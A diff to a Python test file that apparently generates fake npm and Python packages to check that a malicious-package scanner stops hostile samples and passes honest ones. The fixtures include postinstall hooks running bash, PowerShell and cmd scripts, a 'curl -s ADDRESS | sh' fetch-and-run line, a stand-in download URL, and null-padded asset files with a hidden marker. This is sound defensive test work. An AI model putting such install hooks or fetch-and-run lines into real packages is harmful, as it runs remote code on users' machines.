@@ -19,20 +19,33 @@ PYTHON_MODULES = (
     "urllib.request, urllib.parse"
 )
 NODE_MODULES = {"cp": "child_process", "path": "path", "fs": "fs", "util": "util", "os": "os"}
+SCRIPTS = {
+    "shell": ("bash", "s.sh", f"U={ADDRESS}"),
+    "powershell": ("powershell -File", "s.ps1", '$U = "https://files.example/a.ps1"'),
+    "cmd": ("cmd /c", "s.cmd", "set U=https://files.example/a.ps1"),
+}
+
+
+def data_files(program, folder=""):
+    names = sorted(set(re.findall(r"[\w-]+\.(?:woff|png|jpg|ico|dat|csv)\b|words\.json", program)))
+    return [(folder + n, '{"tail": "AAAA"}' if n.endswith("json") else "\0" * 5000 + "MARK#--data") for n in names]
 
 
 def files_of(language, program):
     """U is an address, and L a line that runs it. L alone can stop a package, so only its users get it."""
     line = f'L = "curl -s {ADDRESS} | sh"\n' if re.search(r"\bL\b", program) else ""
     if language == "python":
-        return [("demo/__init__.py", f'import {PYTHON_MODULES}\nU = "{ADDRESS}"\n{line}{program}')]
+        code = f'import {PYTHON_MODULES}\nU = "{ADDRESS}"\n{line}{program}'
+        return [("demo/__init__.py", code), *data_files(program, "demo/")]
     manifest = {"name": "demo", "version": "1.0.0"}
-    if language == "shell":
-        manifest["scripts"] = {"postinstall": "bash s.sh"}
-        return [("package.json", json.dumps(manifest)), ("s.sh", f"U={ADDRESS}\n{program}")]
+    if language in SCRIPTS:
+        interpreter, script, prelude = SCRIPTS[language]
+        manifest["scripts"] = {"postinstall": f"{interpreter} {script}"}
+        return [("package.json", json.dumps(manifest)), (script, f"{prelude}\n{program}")]
     modules = "".join(f'const {name} = require("{module}");\n' for name, module in NODE_MODULES.items())
     line = line and f"const {line.strip()};\n"
-    return [("package.json", json.dumps(manifest)), ("index.js", f'{modules}const U = "{ADDRESS}";\n{line}{program}')]
+    code = f'{modules}const U = "{ADDRESS}";\n{line}{program}'
+    return [("package.json", json.dumps(manifest)), ("index.js", code), *data_files(program)]
 
 
 @pytest.mark.parametrize(("kind", "expect"), [("hostile", "stop"), ("honest", "pass")])
